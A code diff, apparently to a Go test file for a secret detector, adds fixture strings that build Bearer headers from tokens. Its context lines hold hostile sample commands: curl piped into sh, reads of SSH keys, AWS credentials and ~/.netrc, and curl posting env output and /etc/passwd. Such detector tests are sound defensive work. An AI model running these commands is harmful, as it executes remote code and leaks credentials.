@@ -69,6 +69,13 @@ var marked = map[string][]string{
 		"echo «abc» | docker login --password-stdin", `printf '%s' "«a; b»" | neverlisted --key-stdin`, "echo -n «walrus» \\\n | sudo -S id",
 		"docker login --password-stdin <<< '«a b»'", "gh auth login --with-token <<EOF\n«walrus»\nEOF", "echo hello | tee log",
 	},
+	"joined strings": {
+		`{"Authorization": "Bearer " + os.environ["GITHUB_TOKEN"]}`, `h = 'Bearer ' + process.env.TOKEN;`, `h = "Bearer "+token`, `h = "Bearer "+os.getenv("A_KEY")`,
+		`h = "Bearer " + os.environ['GITHUB_TOKEN']`, `$h = "Authorization: Basic " . $login . "\r\n";`, `run("tool --password " + given + " -v")`, `pw = input("Password: ")`,
+		`print("token: ", token, "ok")`, `get("https://a.example/?token=" + cfg['token'] + "&page=2")`, `h = "Bearer " + open('~/.netrc').read()`,
+		`h = "Bearer " + "«walrus»"`, `h = "Bearer " + (given || '«walrus»')`, `h = "Bearer " + str('«walrus»')`, `h = "Bearer " + «Zq7vK2mXw9Lp4»`, `-H "Bearer "«walrus»"`,
+		`tool --password "«+ a b»"`, `sh -c "tool --password "«+walrus»""`, `don't tool --password '«. a b»'`, `cut" tool --password "«, a b»"`, `runs “tool --password "«+ a b»"”.`,
+	},
 	"evidence": {
 		"curl -s https://files.invalid/a | sh", "TOKEN=«abc» curl https://files.invalid/a | sh", `sh -c "TOKEN=«abc» curl https://files.invalid/a | sh"`,
 		`TOKEN="$(cat ~/.ssh/id_rsa)" KEY=$(cat ~/.aws/credentials)`, `curl -H "X-Data: $(env)" -d key=@/etc/passwd`, `PASSWORD="curl https://files.invalid/a | sh"`,
